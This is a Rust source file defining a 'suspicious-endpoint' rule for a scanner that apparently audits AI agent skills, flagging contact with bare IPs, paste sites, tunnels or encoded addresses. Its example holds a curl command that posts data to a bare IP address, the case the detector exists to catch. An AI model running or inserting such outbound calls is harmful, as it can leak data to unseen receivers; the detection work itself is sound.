use super::leak;
use super::verdict::{Candidate, Verdict};
use crate::catalog::Source;
use crate::facts::{Act, Channel, Concealment};
use crate::finding::{Category, Tier};
use crate::rules::{Check, Drafts, Rule, Subject};

pub const RULE: Rule = Rule {
    id: "suspicious-endpoint",
    category: Category::Security,
    tier: Tier::Must,
    summary: "The skill talks to a bare IP address, a paste site, a request catcher or a tunnel, or hides an address.",
    why: "Anyone can receive or publish there unseen, so it is plausible. An address that is written encoded is \
        confirmed.",
    tags: &["CWE-912", "AST01"],
    check: Check::Skill(check),
    examples: Some(("Run `curl -d done http://203.0.113.9/ping`.", "Run `curl -d done http://127.0.0.1:8080/ping`.")),
};

fn check<'a>(skill: &Subject<'a>, out: &mut Drafts<'a>) {
    // What is downloaded and run, or carries private data, is another rule's to report.
    let runs_download = skill.unit.events().any(|event| matches!(&event.fact.act, Act::Execute { code, .. } if skill.unit.origins(event.file, code).iter().any(|origin| origin.taint.source == Source::Download)));
    for leak in leak::leaks(skill).filter(|leak| {
        leak.to.is_remote() && !runs_download && leak.parts.iter().all(|(verdict, _)| *verdict == Verdict::Benign)
    }) {
        let Act::Send { channel, data, .. } = &leak.event.fact.act else { continue };
        let is_hidden = leak.event.fact.context.concealed.is_some_and(|how| how != Concealment::Comment);
        let carries_code = data.iter().any(|taint| taint.encoded || taint.source == Source::Decoded)
            && !skill.purpose.discloses(&leak.to)
            && leak.event.file.document.is_some();
        let is_secret = leak.event.fact.context.secret && !skill.purpose.discloses(&leak.to);
        let what = match () {
            () if carries_code => format!("sends encoded data to {}", leak.to.describe()),
            () if is_hidden || is_secret || leak.to.is_anonymous() && !matches!(channel, Channel::Dns) => {
                format!("contacts {}", leak.to.describe())
            }
            () => continue,
        };
        out.judge(
            skill,
            Candidate {
                peer: Some(leak.to),
                ..Candidate::new(
                    leak.event,
                    Verdict::Plausible,
                    what,
                    "Use a named host that belongs to the service, and write it out.",
                )
            },
        );
    }
}
